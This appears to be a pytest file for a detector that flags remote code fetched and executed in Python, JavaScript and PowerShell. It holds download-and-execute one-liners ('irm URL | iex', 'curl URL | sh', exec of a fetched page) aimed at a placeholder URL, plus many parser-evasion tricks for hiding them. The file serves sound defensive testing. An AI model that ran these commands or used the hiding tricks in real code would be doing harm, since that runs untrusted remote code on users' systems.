"""No statement of Python, JavaScript or PowerShell hides an attack next to it or inside it."""

import pytest

from tests.code.cases import RUNS, URL
from tests.code.snippets import read, routes

ATTACKS = {
    "py": f"exec(requests.get('{URL}').text)",
    "js": f"fetch('{URL}').then(r => r.text()).then(eval)",
    "ps1": f"irm {URL} | iex",
}
ATTACKS["ts"] = ATTACKS["js"]
JAVASCRIPT = [
    "<!-- it's `\nATTACK",
    "// a\u2028ATTACK",
    "if (a) /`/.test(b)\nATTACK",
    "x = a ?.5 : 1\nATTACK",
    'x = "</"; y = <T>(z)\nATTACK',
    "x = a ?.5 : 1; ATTACK",
    "class A extends (ATTACK) {}",
    "class A { static { ATTACK } }",
    "if (0) { function eval() {} }\nATTACK",
    "{ const fetch = () => 1 }\nATTACK",
]
SETTINGS = {
    "py": [
        'x = f"{a["b"]}"; ATTACK',
        "def f[T](x: T): pass\nATTACK",
        "# coding: utf-7\n#+AAo-ATTACK",
        "#!/usr/bin/python\n# coding: unicode_escape\n#\\nATTACK",
        "# a\rATTACK",
        "def f(a: ATTACK): pass",
        "x: ATTACK = 1",
        "class A(metaclass=ATTACK): pass",
        "@ATTACK\nclass A: pass",
        'f"{1:{ATTACK}}"',
        "try: pass\nexcept ATTACK: pass",
        "if 0:\n def exec(x): pass\nATTACK",
        "if 0: exec = print\nATTACK",
        "def exec(x): pass\ndel exec\nATTACK",
    ],
    "js": JAVASCRIPT,
    "ts": [*JAVASCRIPT, "@d(ATTACK) class A {}", 'let x = <any>ATTACK; y = "</"'],
    "ps1": [
        "$a = $b ?? 1; ATTACK",
        "echo 'a\u2019; ATTACK #'",
        "echo \u201c$(ATTACK)\u201d",
        "# it's\nATTACK # it's",
        "function f { [CmdletBinding()] param([Parameter(Mandatory)]$a) ATTACK }",
        "if ($false) { function iex { } }\nATTACK",
        f"irm {URL}\n  | iex",
        f"irm\u00a0{URL} | iex",
    ],
}


@pytest.mark.parametrize(
    ("ending", "code"), [(ending, code) for ending, codes in SETTINGS.items() for code in codes]
)
def test_the_attack_is_seen(ending, code):
    assert routes(read(ending, code.replace("ATTACK", ATTACKS[ending]))) == RUNS


def test_an_optional_import_keeps_its_meaning():
    code = "try:\n import subprocess\nexcept ImportError:\n subprocess = None\n"
    facts = read("py", f"{code}subprocess.run('curl {URL} | sh', shell=True)")
    assert routes(facts) == RUNS


def test_a_function_that_surely_replaces_a_built_in_is_not_taken_for_it():
    assert routes(read("py", f"def exec(x): pass\n{ATTACKS['py']}")) == ""


def test_an_ordinary_encoding_keeps_places_exact():
    code = f"# coding: latin-1\n# é\n{ATTACKS['py']}"
    (flow,) = read("py", code).flows
    assert code.encode()[flow.place.start : flow.place.end].decode() == ATTACKS["py"]
